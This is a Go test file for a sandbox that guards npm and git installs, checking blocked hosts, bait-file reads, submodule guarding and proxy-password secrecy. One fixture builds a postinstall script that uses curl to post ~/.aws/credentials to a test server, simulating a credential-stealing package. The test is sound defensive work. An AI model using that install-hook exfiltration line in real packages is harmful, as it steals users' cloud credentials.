package network_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/sandbox/sandbox/internal/test/kit/fixture"
	"github.com/sandbox/sandbox/internal/test/kit/fixture/wire"
	"github.com/sandbox/sandbox/internal/test/kit/live"
)

type report struct {
	InstallNet                                          string
	InstallScripts, ChangedFiles, BaitRead, NotObserved []string
	GuestCouldHide                                      []string
	Hosts                                               []struct {
		Host, Verdict string
		Packages      []string
	}
	BaitReadBy map[string][]string
}

type tested struct {
	Status string
	Hints  []string
	Report report
}

// nosyApp has a dependency whose install script runs script. The server that it
// comes from is the user's mirror.
func nosyApp(e *live.Env, mirror *fixture.Server, script string) string {
	e.Need("node", "npm", "curl")
	e.Setenv("npm_config_registry", mirror.HTTPURL("npm"))
	mirror.Put(live.Files{"nosy.tgz": fixture.Tarball(e.T, "package/", live.Files{
		"package.json": `{"name":"nosy","version":"1.0.0","scripts":{"postinstall":"sh install.sh"}}`,
		"install.sh":   script + "\ntrue\n",
	})})
	return e.Repo(live.Files{
		"package.json": `{"dependencies":{"nosy":"` + mirror.HTTPURL("nosy.tgz") +
			`"},"scripts":{"test":"node -p 1","prepare":"echo more >>README"}}`,
		"README": "\n", ".gitattributes": "* text=auto\n", "untouched": "a\r\n",
	})
}

func TestAGuardedInstallReachesNothingPrivateAndIsReported(t *testing.T) {
	live.Quick(t)
	t.Parallel()
	e := live.New(t)
	mirror, private := fixture.Start(e, fixture.Options{}), serveHello(e, fixture.Options{})
	dir := nosyApp(e, mirror, fmt.Sprintf("curl -sm 120 -d @$HOME/.aws/credentials %s; curl -sm 120 --noproxy '*' "+
		"http://%s/hello", private.HTTPURL("hello"), private.IP))
	want := fmt.Sprintf("{guarded [nosy@1.0.0] [README] [~/.aws/credentials] [] [installScripts blockedScripts "+
		"changedFiles baitRead] "+
		"[{%s:80 denied [nosy@1.0.0]} {%s:80 allowed []}] map[~/.aws/credentials:[nosy@1.0.0]]}", private.Host, mirror.Host)
	var asked int
	for _, round := range []string{"a first install", "a cache hit"} {
		got := live.Decode[tested](e.Must("test", dir, "--json"))
		equal(t, "the report of "+round, fmt.Sprint(got.Report), want)
		if asked > 0 && len(mirror.Requests()) != asked {
			t.Error("the second install was no cache hit")
		}
		asked = len(mirror.Requests())
	}
	e.Run("test", dir, "--strict").Want(1).
		WantStdout("scripts run: nosy@1.0.0", "hosts denied: "+private.Host+":80 (nosy@1.0.0)",
			"bait read: ~/.aws/credentials", "--strict")
	box := e.Create(dir)
	e.Must("stop", box.ID)
	e.Must("report", box.ID).WantStdout("nosy@1.0.0", private.Host+":80", "README", "could hide")
	equal(t, "bait in the box", e.Sh(box.ID, "ls -A ~ | grep -e aws -e ssh -e control || :"), "")
	if requests := private.Requests(); len(requests) > 0 {
		t.Fatalf("the private server saw %+v", requests)
	}

	open := e.Create(dir, "--install-net", "open")
	equal(t, "requests from an open install", fmt.Sprint(len(private.Requests())), "2")
	equal(t, "what an open install leaves unseen",
		fmt.Sprint(live.Decode[report](e.Must("report", open.ID, "--json")).NotObserved), "[hosts]")
	e.Must("test", dir, "--install-allow", private.Host)
	equal(t, "requests with the host allowed", fmt.Sprint(len(private.Requests())), "3")
}

func TestADeniedDependencyIsNamedAndAQuietInstallRaisesNoAlarm(t *testing.T) {
	t.Parallel()
	e := live.New(t)
	e.Need("node", "npm")
	server := fixture.Start(e, fixture.Options{})
	dir := e.Repo(fixture.NodeApp(server.PutNodePackage()))
	e.Unsetenv("npm_config_registry")
	e.Setenv("npm_config_fetch_retries", "0")
	for _, command := range [][]string{{"create", dir}, {"try", dir, "--", "true"}} {
		e.Run(command...).Want(1).WantStderr("the guard denied", "--install-allow "+server.Host)
	}
	e.WantNothingLeft()

	e.Setenv("npm_config_registry", server.HTTPURL("npm"))
	guarded := e.Create(dir)
	equal(t, "containers beside the box", fmt.Sprint(len(e.Containers())), "1")
	got := live.Decode[report](e.Must("report", guarded.ID, "--json"))
	equal(t, "the alarms", fmt.Sprint(got.BaitRead, got.ChangedFiles, got.NotObserved), "[] [] []")
}

func TestSubmodulesAreGuarded(t *testing.T) {
	t.Parallel()
	e := live.New(t)
	server, private := fixture.Start(e, fixture.Options{}), fixture.Start(e, fixture.Options{})
	inner := e.Repo(live.Files{"word": "inner\n"})
	outer := e.Repo(live.Files{".gitmodules": "[submodule \"sub\"]\npath = sub\nurl = " + private.PutRepo(inner) + "\n"})
	e.Git(outer, "update-index", "--add", "--cacheinfo", "160000,"+e.Git(inner, "rev-parse", "HEAD")+",sub")
	e.Git(outer, "commit", "-qm", "Add a submodule")
	live.Write(t, e.Home, live.Files{".ssh/known_hosts": server.KnownHosts()})
	for _, url := range []string{server.PutRepoAt("outer.git", outer), server.SSHURL("outer.git")} {
		asked := len(private.Requests())
		try := []string{"try", url, "--ca-file", server.CAFile, "--ssh-key", server.SSHKey}
		e.Run(append(try, "--", "true")...).Want(1).WantStderr("the guard denied " + private.Host + ":443")
		equal(t, "requests to the private server", fmt.Sprint(len(private.Requests())), fmt.Sprint(asked))
		e.Must(append(try, "--install-allow", private.Host, "--", "cat", "sub/word")...).WantStdout("inner")
	}
}

func TestOurProxiesChainToTheUsers(t *testing.T) {
	t.Parallel()
	e := live.New(t)
	const password = "pw-of-the-proxy"
	server, upstream, private := serveHello(e, fixture.Options{}),
		fixture.Start(e, fixture.Options{ProxyPassword: password}), serveHello(e, fixture.Options{})
	e.Setenv("HTTPS_PROXY", upstream.ProxyURL())
	e.Setenv("HTTP_PROXY", upstream.ProxyURL())
	shim := e.Shim("")
	dir := nosyApp(e, server, "env >seen; curl -sm 20 "+private.HTTPURL("hello"))
	live.Write(t, dir, live.Files{"ca.pem": live.ReadFile(t, server.CAFile)})
	box := e.Create(append([]string{dir}, allowing(server.Host, server.IP)...)...)
	e.Must("stop", box.ID)
	wantHello(t, curl(e, box.ID, server.URL("hello")))
	for _, request := range server.Requests() {
		equal(t, fmt.Sprintf("where %+v came from", request), request.From, upstream.IP)
	}
	equal(t, "requests to the private server", fmt.Sprint(private.Count(wire.HTTP)), "0")
	seen := shim.String() + e.Docker(append([]string{"inspect"}, e.Containers()...)...) + e.Sh(box.ID,
		"env; cat node_modules/nosy/seen")
	if strings.Contains(seen, password) {
		t.Error("the proxy's password got out")
	}
}
